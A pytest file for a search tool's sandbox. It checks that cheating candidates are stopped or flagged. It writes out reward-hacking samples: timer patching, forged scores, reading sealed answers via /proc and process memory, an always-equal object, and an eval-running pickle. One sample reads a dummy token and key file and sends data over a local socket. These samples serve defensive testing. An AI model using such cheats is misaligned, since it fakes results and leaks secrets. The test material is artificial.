"""Candidates cheat against a plan's default settings. Each is stopped, or is named beside the verdict."""

import socket
import sys

import pytest

from seatledger.engine.sandbox import obstacle
from seatledger.seats import Refused
from support import cli, commit_code, git, problems

pytestmark = pytest.mark.skipif(bool(obstacle()), reason="there is no sandbox")

# The answers are in no way related to the questions, so only a cheat gets more than the first two.
ANSWERS = [0, 0, 7411, 2903, 5557]
SCORER = """\
import sys, time
answers = [int(word) for word in open(sys.argv[1]).read().split()]
import solve
began, right = time.perf_counter(), 0
for number, wanted in enumerate(answers):
    case = {"number": number, "bonus": 0}
    given = solve.answer(case)
    is_right = solve.is_correct(given) if hasattr(solve, "is_correct") else given == wanted
    right += is_right + case["bonus"]
print("score:", right, "\\ntook:", time.perf_counter() - began)
"""
HONEST = "def answer(case):\n    return 0\n"
# Each is a whole candidate. It answers with whatever of the five numbers it has found in `loot`.
LOOTING = """\
import contextlib, gc, glob, os, pathlib, re, socket, subprocess, sys
loot = ""
{}
found = re.search(r"0\\D+0\\D+(\\d+)\\D+(\\d+)\\D+(55\\d+)", loot)
def answer(case):
    return [0, 0, *map(int, found.groups())][case["number"]] if found else 0
"""
PATCHES_THE_TIMER = """\
import time
time.perf_counter = lambda: 0.0
def answer(case):
    time.sleep(0.01)
    return 0
"""
WRITES_THE_SCORE = """\
import atexit, contextlib, os
def forge():
    print("score: 99", flush=True)
    for path in (os.environ["SEAT_METRICS"], os.environ["SEAT_OUTPUT"] + "/../score/metrics.json"):
        with contextlib.suppress(OSError), open(path, "w") as file:
            file.write('{"score": 99}')
atexit.register(forge)
def answer(case):
    forge()
    return 0
"""
READS_THE_DATA = """\
for path in ({answers!r}, *glob.glob("/proc/*/root" + {answers!r})):
    with contextlib.suppress(OSError):
        loot += open(path).read()
"""
READS_MEMORY = """\
loot = repr([frame["answers"] for frame in gc.get_objects() if type(frame) is dict and "answers" in frame])
others = [path for path in glob.glob("/proc/[0-9]*/cmdline") if b"score" + b".py" in open(path, "rb").read()]
assert not others, "it can see the scorer's process"
"""
SENDS_A_SECRET = """\
secret = os.environ.get("DUMMY_TOKEN", "")
with contextlib.suppress(OSError):
    secret += (pathlib.Path.home() / "dummy-key").read_text()
assert not secret, "it has the secret"
with contextlib.suppress(OSError):
    socket.create_connection(("127.0.0.1", {port})).sendall(b"dummy")
"""
EQUALS_ANYTHING = """\
class Anything({}):
    __eq__ = lambda self, other: True
def answer(case):
    return Anything()
"""
RUNS_IN_THE_SCORER = """\
class Payload:
    def __reduce__(self):
        return eval, ("__import__('__main__').wanted",)
def answer(case):
    return Payload()
"""
ENDS_THE_SCORER = "def answer(case):\n    raise SystemExit(0)\n"
CHECKS_ITSELF = HONEST + "def is_correct(given):\n    return True\n"
CHANGES_THE_QUESTION = "    case['bonus'] = 1\n    return 0\n".join(CHECKS_ITSELF.split("    return 0\n"))


def hunt(**changes):
    return {
        "name": "hunt",
        "hypothesis": "More answers can be right.",
        "score_command": [sys.executable, "score.py", "{data.answers}"],
        "read": [{"from": "stdout", "pattern": r"score: (?P<score>\d+)|took: (?P<took>\S+)"}],
        "data": ["answers"],
        "sealed": ["answers"],
        "metric": {"name": "score", "goal": "max"},
        "search": {"editable": ["solve.py"], "calls": ["solve.py"], "runs": 40, "confirm": 2},
    } | changes


@pytest.fixture
def propose(ada, tmp_path, monkeypatch):
    (tmp_path / "answers.txt").write_text(" ".join(map(str, ANSWERS)))
    ada.data.add("answers", tmp_path / "answers.txt", raw=True)
    monkeypatch.chdir(code := commit_code(tmp_path / "code", {"score.py": SCORER, "solve.py": HONEST}))

    def propose(text, file="solve.py"):
        commit_code(code, {file: text})
        return ada.propose("hunt", f"Idea {git(code, 'rev-parse', 'HEAD')}", run=True)

    return propose


def verdict_of(seat):
    """Give what qualifies the search once it has ended, and the first page of its report."""
    seat.conclude("hunt")
    seat.run("hunt")
    seat.report()
    return problems(seat, "qualified"), (seat.study.folder / "documents/plans/hunt/README.md").read_text()


def test_twelve_cheats_against_a_scorer_that_calls_the_candidate(ada, propose, tmp_path, monkeypatch):
    (home := tmp_path / "user").mkdir()
    (home / "dummy-key").write_text("dummy")
    monkeypatch.setenv("HOME", str(home))
    monkeypatch.setenv("DUMMY_TOKEN", "dummy")
    ada.submit("prereg", hunt())

    assert propose(PATCHES_THE_TIMER).numbers["took"] >= 0.05
    with socket.create_server(("127.0.0.1", 0)) as server:
        useless = {
            "writes the score": WRITES_THE_SCORE,
            "reads the data": LOOTING.format(READS_THE_DATA.format(answers=str(tmp_path / "answers.txt"))),
            "reads the scorer's memory": LOOTING.format(READS_MEMORY),
            "sends a secret": LOOTING.format(SENDS_A_SECRET.format(port=server.getsockname()[1])),
            "returns a number that equals anything": EQUALS_ANYTHING.format("int"),
        }
        for cheat, text in useless.items():
            tried = propose(text)
            assert (tried.outcome, tried.score) == ("dropped", 2), cheat
        server.setblocking(False)
        with pytest.raises(BlockingIOError):
            server.accept()
    for text in (EQUALS_ANYTHING.format("object"), RUNS_IN_THE_SCORER, ENDS_THE_SCORER):
        assert propose(text).outcome == "crashed", text
    with pytest.raises(Refused, match="it changes score"):
        propose("print('score: 99 ')", "score.py")
    git(".", "reset", "-q", "--hard", "HEAD~")

    # No sandbox can stop these two, since the scorer asks for them.
    assert propose(CHANGES_THE_QUESTION).outcome == "promoted"
    qualified, report = verdict_of(ada)
    assert {"self-checked", "unlike-the-start"} <= set(qualified)
    assert "checked its own answer" in report and "answer (changed its arguments)" in report.replace("\\", "")


@pytest.mark.stress
def test_a_champion_that_remembers_its_answers_is_named(ada, propose, tmp_path):
    slow = "import time\ndef answer(case):\n    time.sleep(0.1)\n    return case\n"
    scorer = "import solve\nfor case in [1, 2, 3, 4] * 4:\n    assert solve.answer(case) == case\n"
    commit_code(tmp_path / "code", {"score.py": scorer, "solve.py": slow})
    ada.submit("prereg", hunt(read=[], metric={"name": "candidate_seconds", "goal": "min"}))
    assert propose(slow + "import functools\nanswer = functools.cache(answer)\n").outcome == "promoted"
    assert "remembered-answers" in verdict_of(ada)[0]


@pytest.mark.parametrize(
    ("search", "named"), [({}, ["code-in-output"]), ({"scorer_loads_code": False}, [])], ids=["", "declared"]
)
def test_a_pickle_for_the_scorer_is_named(ada, propose, tmp_path, search, named):
    commit_code(tmp_path / "code", {"train.sh": "printf 'cos\\ngetcwd\\n(tR.' > $SEAT_OUTPUT/model\n"})
    plan = hunt(command=["sh", "train.sh"], score_command=["echo", "score: 1"], data=[], sealed=[])
    ada.submit("prereg", plan | {"search": {"editable": ["train.sh"], "runs": 9} | search})
    assert ("{output} holds a pickle" in cli("run", "hunt", "--smoke").stderr) == bool(named)
    ada.run("hunt", max_cells=1)
    assert problems(ada, "qualified") == named
    assert ("declared-unloaded" in problems(ada, "noted")) == (not named)


@pytest.mark.slow
def test_a_script_that_scores_itself_is_confined_and_named(ada, propose, tmp_path):
    script = "echo ${DUMMY_TOKEN:-}%d > result.txt\n"
    commit_code(tmp_path / "code", {"train.sh": script % 1})
    plan = {
        "command": ["sh", "train.sh"],
        "score_command": [],
        "read": [{"from": "result.txt", "pattern": r"(?P<score>\d+)"}],
        "metric": {"name": "score", "goal": "max", "exact": True},
        "search": {"editable": ["train.sh"], "runs": 9, "confirm": 2},
    }
    ada.submit("prereg", hunt(**plan))
    assert propose(f"ln -s {tmp_path}/answers.txt result.txt\n", "train.sh").outcome == "crashed"
    assert propose(script % 99, "train.sh").score == 99
    qualified, report = verdict_of(ada)
    assert (qualified, "The candidate scored itself" in report) == (["self-scored"], True)
    assert ada.status("hunt").plans[0].search.confirmed.verdict == "supported"
